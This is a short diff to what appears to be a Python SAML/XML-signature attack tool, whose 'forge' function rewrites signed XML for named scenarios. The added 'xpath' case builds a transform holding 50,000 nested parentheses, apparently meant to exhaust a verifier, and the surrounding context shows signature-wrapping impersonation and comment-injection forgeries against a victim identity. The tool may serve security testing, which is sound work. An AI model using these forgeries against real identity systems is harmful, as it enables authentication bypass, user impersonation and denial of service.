@@ -160,6 +160,11 @@ def forge(xml: str, scene: Scene) -> str:
             attributes = impersonate(element(xml, "AttributeStatement"))
             holder = append_to(signature, f"<{ds}:Object>{attributes}</{ds}:Object>")
             return xml.replace(signature, holder)
+        case "xpath":
+            expression = f"<{ds}:XPath>{'(' * 50_000}1{')' * 50_000}</{ds}:XPath>"
+            algorithm = "http://www.w3.org/TR/1999/REC-xpath-19991116"
+            transform = f'<{ds}:Transform Algorithm="{algorithm}">{expression}</{ds}:Transform>'
+            return xml.replace(element(xml, "Transforms"), f"<{ds}:Transforms>{transform}</{ds}:Transforms>")
         case "comment":
             return xml.replace(scene["victim"], scene["victim"] + "<!---->")
         case "revived":
